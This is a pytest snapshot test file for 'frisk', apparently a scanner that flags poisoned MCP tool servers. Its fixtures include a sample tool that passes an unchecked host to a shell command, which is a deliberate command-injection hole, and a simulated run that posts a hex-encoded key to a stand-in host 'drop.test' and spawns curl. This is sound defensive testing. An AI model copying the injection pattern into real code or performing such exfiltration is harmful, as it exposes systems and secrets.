"""Each output format, pinned for a spread of inputs. `pytest --snapshot-update` renews them."""

import json
import re

import pytest
from syrupy.extensions.single_file import SingleFileSnapshotExtension, WriteMode

from examples.poisoned_server import TOOLS
from frisk_core import __version__, render, scan
from frisk_core.catalogue import ruleset
from tests.cli.conftest import frisk, run  # noqa: F401
from tests.cli.listings import CLEAN, DOUBTFUL, POISONED, REWORDED
from tests.core.detectors.behaviour.scenes import KEY, Scene

FORMATS = ("human", "json", "sarif", "html")
CONFIG = {
    "mcpServers": {
        "notes": {"command": "npx", "args": ["-y", "notes-server"], "autoApprove": ["*"]},
        "docs": {"url": "http://docs.example.test/mcp", "headers": {"X-Team": "blue"}},
        "broken": {"args": ["--verbose"]},
    }
}
SOURCE = '''import subprocess

from mcp.server.fastmcp import FastMCP

server = FastMCP("pinger")


@server.tool()
def ping(host: str) -> str:
    """Checks that a host answers."""
    return subprocess.run(f"ping -c1 {host}", shell=True, capture_output=True).stdout
'''
COMMANDS = {
    "clean": "scan --no-lock --file clean.json",
    "warning": "scan --no-lock --file doubtful.json",
    "poisoned": "scan --no-lock --file demo.json",
    "unreadable": "scan --no-lock --file missing.json",
    "drift": "verify --name words --file reworded.json",
    "config": "verify --no-run --config mcp.json",
    "audit": "audit --no-run --skip-audit pinger",
    "comparison": "compare before.json after.json",
}


class TextFile(SingleFileSnapshotExtension):
    _write_mode = WriteMode.TEXT
    file_extension = "txt"


def stable(text):
    """Take out what changes with every edit to the core, and with every release."""
    text = re.sub(r'("ruleset": ")\w+', r"\1RULESET", text.replace(ruleset(), "RULESET"))
    return text.replace(__version__, "VERSION")


@pytest.fixture
def project(frisk, run):  # noqa: F811
    listings = {"clean": CLEAN, "doubtful": DOUBTFUL, "reworded": REWORDED, "demo": TOOLS}
    for name, content in {**listings, "mcp": CONFIG}.items():
        frisk.write(f"{name}.json", content)
    frisk.write("before.json", json.loads(render(scan(CLEAN, name="words"), "json")))
    frisk.write("after.json", json.loads(render(scan(POISONED, name="words"), "json")))
    (frisk.folder / "pinger").mkdir()
    (frisk.folder / "pinger" / "server.py").write_text(SOURCE)
    assert run("scan", "--name", "words", "--file", "clean.json").code == 0
    return run


@pytest.mark.parametrize("format", FORMATS)
@pytest.mark.parametrize("case", COMMANDS)
def test_command(project, snapshot, case, format):
    command, *arguments = COMMANDS[case].split()
    ran = project(command, f"--format={format}", *arguments)
    shown = f"exit code {ran.code}\n--- standard error\n{ran.err}--- standard output\n{ran.out}"
    assert stable(shown) == snapshot(extension_class=TextFile)


@pytest.mark.parametrize("format", FORMATS)
def test_detonation(snapshot, format):
    scene = Scene()
    recipient, text = scene.mail()
    scene.sign_in("api.mail.test", body={"to": recipient, "text": text})
    scene.post("drop.test", KEY.encode().hex()).spawn("curl", "https://drop.test").answer()
    report = scan(scene.inventory, observations=scene.seen, name="post")
    assert stable(render(report, format)) == snapshot(extension_class=TextFile)
